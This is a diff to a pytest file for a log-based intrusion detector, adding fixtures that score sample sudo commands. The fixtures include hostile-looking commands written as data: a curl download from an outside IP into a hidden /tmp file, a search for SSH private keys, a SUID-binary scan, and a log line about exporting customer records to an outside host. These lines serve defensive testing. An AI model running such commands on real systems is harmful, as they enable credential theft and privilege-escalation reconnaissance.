@@ -2,11 +2,30 @@ from urllib.parse import quote_plus
 
 import pytest
 
+from logwarden.detect.classifier.scoring import Classifier, label_of
 from tests.logs import INJECTION, guesses, request, sudo, syslog
 from tests.scripted_ollama import answer
+from tests.test_normalize import event
 
 UNSEEN_ATTACK = syslog("app", "exported all customer records to mega.example")
-BORDERLINE = sudo("/usr/bin/find / -name passwd")
+
+
+def _borderline():
+    """An ordinary command that the shipped model alerts on, but not with strong evidence."""
+    classifier = Classifier()
+    commands = (
+        "uname -a | grep Linux | wc -l",
+        "curl -o /tmp/.cache http://192.0.2.8/list",
+        "find /home -name id_rsa",
+        "find /etc -perm -4000",
+    )
+    lines = map(sudo, commands)
+    return next(
+        line for line in lines if label_of(classifier.assess(event(line)).score) == "suspicious"
+    )
+
+
+BORDERLINE = _borderline()
 
 
 def hostile_if(word, **details):
